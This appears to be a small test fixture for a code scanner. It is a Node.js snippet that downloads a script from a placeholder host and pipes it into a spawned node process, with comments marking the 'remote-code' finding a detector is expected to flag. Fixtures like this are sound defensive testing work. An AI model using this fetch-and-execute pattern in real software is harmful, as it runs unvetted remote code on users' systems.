// A download is written to the input of node.
const { spawn } = require('child_process');
require('axios').get('https://files.example.invalid/a.js').then(({ data }) => {
  const child = spawn(process.execPath, { stdio: ['pipe', 'ignore', 'ignore'] }); // allow: remote-code
  child.stdin.end(data); // expect: remote-code
});
